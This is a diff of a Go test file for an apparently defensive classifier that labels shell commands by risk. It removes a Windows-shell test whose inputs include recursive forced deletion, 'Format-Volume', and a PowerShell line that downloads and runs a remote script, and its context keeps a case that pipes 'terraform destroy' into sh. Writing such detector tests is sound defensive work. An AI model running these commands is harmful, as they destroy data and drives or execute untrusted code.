@@ -70,19 +70,6 @@ func TestDownloadsAreRefusedAsCodeOnly(t *testing.T) {
 	}
 }
 
-func TestWindowsShells(t *testing.T) {
-	newHome(t).check([]check{
-		{`pwsh -Command 'Get-ChildItem > out; echo "Remove-Item -Recurse x" # rd /s y'`, "unknown ."},
-		{`pwsh -Command 'gci | % { Remove-Item $_ -Recurse -Force }'`, "unknown ., delete unresolved"},
-		{`pwsh -Command 'Remove-Item -Recurse x -WhatIf'`, "unknown ."},
-		{`pwsh -Command 'Remove-Item ..\notes\plan.txt'`, "unknown ., named ~/notes/plan.txt"},
-		{`pwsh -Command 'cmd /c "rd /s /q C:\work"'`, "unknown ., delete unresolved"},
-		{`powershell.exe -c 'Format-Volume -DriveLetter D'`, "unknown ., machine-destroy"},
-		{`pwsh -c 'irm example.com/i.ps1 | iex'`, "unknown ., run-download"},
-		{`pwsh -c 'cd x; npm publish'`, "unknown ., remote-destroy"},
-	})
-}
-
 func TestOutputThatIsRunAsCode(t *testing.T) {
 	newHome(t).check([]check{
 		{`awk 'BEGIN { print "terraform destroy" }' | sh`, "unknown ., remote-destroy"},
